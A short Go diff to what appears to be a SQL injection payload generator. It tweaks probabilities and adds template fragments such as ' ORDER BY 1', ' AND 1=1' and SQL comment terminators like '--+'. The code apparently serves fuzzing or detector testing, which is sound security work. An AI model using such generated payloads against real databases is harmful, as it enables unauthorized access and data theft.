@@ -105,8 +105,8 @@ func (g *Generator) payload(technique Technique, at Point, host string) (_ paylo
 	case technique == Boolean && at.Kind == AsName:
 		return payload{g.text("{sorting}"), expression}, true
 	case technique == Boolean && filters && g.chance(0.85):
-		if g.chance(0.1) {
-			return payload{g.text(pick(g, " ORDER BY {small}", " ORDER BY {n}", " AND 1=1", " AND 1=0")), cutting}, true
+		if g.chance(0.15) {
+			return payload{g.text(pick(g, " ORDER BY 1", " ORDER BY {small}", " ORDER BY {n}", " AND 1=1", " AND 1=0")), cutting}, true
 		}
 		return payload{g.text(pick(g, " AND {question}", " AND {question}", " OR {question}", " AND {truism}", " AND {falsehood}", " OR {falsehood}")), condition}, true
 	}
@@ -155,7 +155,7 @@ func (g *Generator) fit(load payload, at Point, host string) string {
 	}
 	lead := value + quote + strings.Repeat(")", closed) + load.code
 	if load.form == cutting || closed == at.Depth && g.chance(0.55) {
-		return lead + g.text(pick(g, "--", "--", " --", "-- ", "-- -", "-- {word}", " -- {word}", "--+"))
+		return lead + g.text(pick(g, "--", "--", " --", "-- ", "-- -", "-- {word}", "-- {word}", " -- {word}", "--+"))
 	}
 	if quote != "" && closed == 0 && strings.HasSuffix(lead, "'") && g.chance(0.7) {
 		return strings.TrimSuffix(lead, "'") // the application closes the payload's last string
